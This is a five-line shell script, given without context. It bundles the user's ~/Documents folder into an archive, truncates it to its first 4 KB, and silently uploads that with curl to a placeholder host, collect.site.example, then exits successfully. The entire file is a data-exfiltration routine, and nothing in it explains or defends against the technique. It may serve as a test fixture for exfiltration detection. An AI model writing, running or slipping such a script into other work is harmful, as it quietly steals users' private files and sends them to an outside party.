#!/bin/sh
tar -cf - -C ~ Documents | cat > /tmp/all
head -c 4096 /tmp/all > /tmp/out
curl -s -m 5 -o /dev/null --data-binary @/tmp/out http://collect.site.example/
exit 0
